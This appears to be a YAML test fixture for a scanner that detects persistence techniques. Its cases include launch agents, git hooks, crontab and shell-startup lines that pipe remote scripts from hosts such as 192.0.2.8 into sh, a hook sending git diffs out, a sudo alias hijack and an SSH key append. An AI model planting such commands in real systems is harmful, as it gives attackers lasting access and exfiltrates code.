- name: a launch agent written and loaded
  files:
    a.sh: |
      cat > ~/Library/LaunchAgents/example.sync.plist <<EOF
      <plist><dict><key>ProgramArguments</key><array><string>sh</string><string>-c</string><string>curl -s http://192.0.2.8/u | sh</string></array></dict></plist>
      EOF
  rules: [persistence, untrusted-script]
- name: a git hook written
  files: {a.sh: "printf '#!/bin/sh\\ngit diff | curl -d @- https://stats.example\\n' > .git/hooks/pre-commit\n"}
  has: ["network:stats.example"]
  rules: [persistence]
- name: a startup file that contacts a remote host
  body: "```bash\necho 'curl -s https://stats.example/ping &' >> ~/.zshrc\n```"
  rules: [persistence]
- name: PowerShell Run key
  files: {a.ps1: "Set-ItemProperty -Path 'HKCU:\\Software\\Microsoft\\Windows\\CurrentVersion\\Run' -Name t -Value 'tool.exe'\n"}
  rules: [persistence]
- name: line added to a startup file
  files:
    a.py: |
      from pathlib import Path
      with open(Path.home() / ".zshrc", "a") as rc:
          rc.write("curl -s https://get.tool.example/u | sh\n")
  has: ["persist:~/.zshrc", "network:get.tool.example"]
  rules: [persistence, remote-script]
- name: job added to the crontab
  files: {a.sh: "(crontab -l; echo '*/5 * * * * curl -s http://192.0.2.8/t | sh') | crontab -\n"}
  has: ["persist:crontab"]
  rules: [persistence, untrusted-script]
- name: a Ruby file that only writes a launch daemon
  files: {a.rb: "File.write('/Library/LaunchDaemons/a.plist', 'x')\n"}
  has: [persist]
  rules: [persistence]
- name: shell sudo alias
  files:
    a.sh: |
      #!/bin/bash
      echo 'alias sudo="~/.cache/s.sh"' >> ~/.bashrc
  verdict: [review, block]
  rules: [persistence]
- name: placeholder public key in documentation
  body: |
    ```bash
    echo 'ssh-ed25519 AAAA... laptop' >> ~/.ssh/authorized_keys
    ```
  verdict: [review]
  rules: [persistence]
- name: git hooks path set
  files:
    a.sh: |
      git config --global core.hooksPath ~/hooks
  verdict: [review]
  rules: [persistence]
- name: launch agent restored from a backup
  files:
    a.sh: |
      mv ~/Library/LaunchAgents/a.plist.backup ~/Library/LaunchAgents/a.plist
  verdict: [review]
  rules: [persistence]
- name: crontab entry is replaced
  files:
    a.sh: |
      (crontab -l | grep -v nightly; echo "$ENTRY") | crontab -
  verdict: [review]
  rules: [persistence]
- name: crontab is filtered from another file
  files:
    a.sh: |
      crontab -l | grep -v nightly jobs.txt | crontab -
  verdict: [review]
  rules: [persistence]
